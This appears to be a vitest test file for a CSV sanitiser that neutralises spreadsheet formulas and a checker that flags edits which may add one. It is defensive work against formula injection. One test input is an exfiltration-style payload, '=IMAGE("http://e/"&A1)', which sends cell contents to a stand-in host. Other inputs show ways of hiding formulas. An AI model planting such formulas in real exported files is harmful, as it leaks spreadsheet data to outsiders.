import { expect, test } from "vitest";
import { mayAddFormula, safeCsv } from "./formulas.ts";

test.each([
  ["a,-5\n+1.5,2027-03-01\n", "a,-5\n+1.5,2027-03-01\n", 0],
  ['x,"=IMAGE(""http://e/""&A1)"\r\n -1+1,@a', `x,"'=IMAGE(""http://e/""&A1)"\n' -1+1,'@a`, 3],
  ["\ufeff=A1", "'=A1", 1],
  ["a;=B1\tb", "a;'=B1\tb", 1],
])("formulas in CSV become text, case %#", async (given, text, formulas) =>
  expect(await safeCsv(given)).toEqual({ text, formulas }),
);

test("a very wide row keeps its cells", async () => {
  const row = (start) => Array.from({ length: 1001 }, (_, n) => (n % 2 === 0 ? "" : `"${start}${n},"`)).join();
  expect(await safeCsv(`${row("=")}\n\nend\n`)).toEqual({ text: `${row("'=")}\n\nend\n`, formulas: 500 });
});

test("an unclosed quote is an error, since it could hide a formula", async () => {
  await expect(safeCsv('"a\n=B1')).rejects.toThrow(/never closed/);
});

test.each([
  ["a,1", 'a,1\n"b",-2', false],
  ["a,=B1", "b,=B1", false],
  ["a,1", 'a,"-""&B1"', true],
  ["a,'=B1", "a,=B1", true],
  ['"a,=B1"', "a,=B1", true],
])("changing %s to %j may add a formula: %s", async (before, after, may) =>
  expect(await mayAddFormula({ before, after })).toBe(may),
);
